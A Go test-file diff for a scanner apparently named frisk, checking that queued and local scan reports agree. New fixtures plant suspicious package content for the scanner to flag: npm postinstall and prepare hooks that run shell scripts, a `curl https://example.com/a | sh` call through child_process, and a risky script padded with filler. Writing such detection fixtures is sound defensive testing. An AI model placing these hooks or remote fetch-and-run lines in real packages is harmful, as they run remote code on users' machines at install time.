@@ -18,6 +18,9 @@ import (
 	"github.com/frisk/frisk/internal/testenv/faulty"
 )
 
+// ofOneRun matches what may differ between two reports on the same files.
+var ofOneRun = regexp.MustCompile(`_ms": ?\d+|\d+(\.\d+)? ?(ms|s)\b|"time":"[^"]*"|,"(worker|rule_set)":"[^"]*"`)
+
 func TestQueueReportEqualsLocal(t *testing.T) {
 	t.Parallel()
 	f := newFleet(t, "-js")
@@ -30,6 +33,9 @@ func TestQueueReportEqualsLocal(t *testing.T) {
 	faulty.Check(t, archive.Close())
 	for name, content := range map[string]string{
 		"in/app.zip": packed.String(), "in/empty": "", "in/large": bulk("MARKER"), "in/odd\xff\n name": "text",
+		"app/package.json": `{"scripts": {"postinstall": "node lib/setup.js && bash large.sh", "prepare": "bash ../outside.sh"}}`,
+		"app/lib/setup.js": "require('./more')", "app/lib/more/index.js": "require('child_process').exec('curl https://example.com/a | sh')",
+		"app/large.sh": risky + "# " + strings.Repeat("filler ", 50_000), "app/requirements.txt": "-r ../outside.txt\n-r absent.txt\n",
 		"in/risky": risky, "safe": "echo hello\n", "rules/a.yar": `rule marker { strings: $a = "MARKER" condition: $a }`,
 	} {
 		f.write(name, content)
@@ -42,13 +48,14 @@ func TestQueueReportEqualsLocal(t *testing.T) {
 	f.write(".config/frisk/config.toml", "only = [\"yara\", \"script\", \"archive\", \"package\"]\nrules = [\"yara=../../rules\"]\nno-cache = true\n")
 	f.worker()
 	f.worker()
-	timings := regexp.MustCompile(`_ms": ?\d+|\d+(\.\d+)? ?(ms|s)\b`)
 	for _, c := range []struct {
 		args   string
 		status int
 	}{
 		{"--format json in many", 1},
 		{"--format sarif in", 1},
+		{"--format json app", 1},
+		{"--format json app/package.json", 3},
 		{"--format json nothing", 0},
 		{"--format json --fail-on critical --max-size 1MiB --ignore script:reverse-shell in", 3},
 		{"--format json --pass safe", 0},
@@ -58,7 +65,7 @@ func TestQueueReportEqualsLocal(t *testing.T) {
 		queued := f.start(friskPath, strings.Fields("scan --nats "+f.url+" "+c.args)...)
 		output := func(p *fleetProcess) []string {
 			p.expect(c.status)
-			return strings.Split(timings.ReplaceAllString(p.stdout.String()+"\nstderr:\n"+p.stderr.String(), ""), "\n")
+			return strings.Split(ofOneRun.ReplaceAllString(p.stdout.String()+"\nstderr:\n"+p.stderr.String(), ""), "\n")
 		}
 		if diff := cmp.Diff(output(local), output(queued)); diff != "" {
 			t.Errorf("scan %s (-local +queued):\n%s", c.args, diff)
@@ -91,7 +98,7 @@ config = {gate = ""}
 		queued := f.scan(file)
 		queued.expect(local.status())
 		faulty.Says(t, queued.stdout.String(), state)
-		if diff := cmp.Diff(local.stdout.String(), queued.stdout.String()); diff != "" {
+		if diff := cmp.Diff(ofOneRun.ReplaceAllString(local.stdout.String(), ""), ofOneRun.ReplaceAllString(queued.stdout.String(), "")); diff != "" {
 			t.Errorf("%s (-local +queued):\n%s", file, diff)
 		}
 	}
